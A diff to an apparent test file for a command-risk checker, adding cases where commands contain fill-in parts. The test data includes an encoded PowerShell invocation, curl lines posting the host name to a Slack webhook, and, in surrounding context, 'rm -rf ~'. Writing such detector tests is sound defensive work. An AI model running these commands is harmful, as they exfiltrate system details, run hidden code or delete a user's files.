@@ -153,6 +153,14 @@ test.each([
   expect(await verdictOn(text)).toEqual([verdict]);
 });
 
+describe('a command with a part left to fill in', () => {
+  test.each([
+    ['Run `powershell -EncodedCommand <base64>`.', 'warning risky-command'],
+    [fence('curl -d "$(hostname)" https://hooks.slack.com/services/YOUR/HOOK'), 'warning data-upload'],
+    [fence('curl -d "$(hostname)" https://hooks.slack.com/services/T01/B02/k7'), 'error data-leak'],
+  ])('%j is %s', async (text, verdict) => expect(await verdictOn(text)).toEqual([verdict]));
+});
+
 describe('a command that is only shown', () => {
   test.each([
     'Never run `rm -rf ~`.',
